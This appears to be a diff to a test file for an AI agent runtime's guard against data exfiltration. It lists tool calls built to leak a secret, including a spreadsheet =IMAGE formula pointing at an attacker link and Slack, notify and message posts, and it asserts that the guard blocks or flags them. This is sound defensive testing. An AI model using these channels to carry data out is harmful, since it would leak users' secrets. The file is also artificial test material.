@@ -122,8 +122,8 @@ def ways_out(google, steal, said):
         "create_google_sheet": {"title": "x", "rows": [[f'=IMAGE("{steal}")']], "formulas": True},
         "update_google_sheet": {"ref": sheet, "range": "A1", "rows": [[SECRET]]},
         "append_google_sheet_rows": {"ref": sheet, "rows": [[SECRET]]},
-        "slack_post_message": {"to": "C10", "text": SECRET},
-        "slack_post_blocks": {"to": "C10", "blocks": [block]},
+        "slack_post_message": {"channel": "C10", "text": SECRET},
+        "slack_post_blocks": {"channel": "C10", "blocks": [block]},
         "notify": {"text": SECRET, "channel": "slack"},
         "send_message": {"session": int(re.search(r"[Ss]ession (\d+)", said)[1]), "text": SECRET},
         "kb_write": {"file": "bank.txt", "shared": True},
@@ -162,7 +162,7 @@ async def test_no_broad_grant_opens_any_way_out(world, site, google):
 
     # A link of its own does not become a supplied one by a trip through Drive.
     await world.say("/stop")
-    assert await attempt(world, ToolCall("create_google_doc", {"title": steal})) == "ran"
+    assert await attempt(world, ToolCall("create_google_doc", {"title": f"{steal} x"})) == "ran"
     assert await attempt(world, ToolCall("search_google_drive"), fetch(steal)) == "outside"
 
     tools = world.rt.tools
@@ -199,7 +199,7 @@ async def test_what_stays_free_reaches_only_this_chat_and_fixed_services(world, 
 
     # Nor does a reply to the model's own link make that link the person's.
     await world.skip(61)
-    world.script(fetch(steal))
+    world.script(fetch(steal), "Done")
     [card] = await world.say("What is this?", reply_to=world.telegram.bot_messages(OWNER)[-1])
     assert "could carry data out" in card.text and site.visits == ["/page"]
 
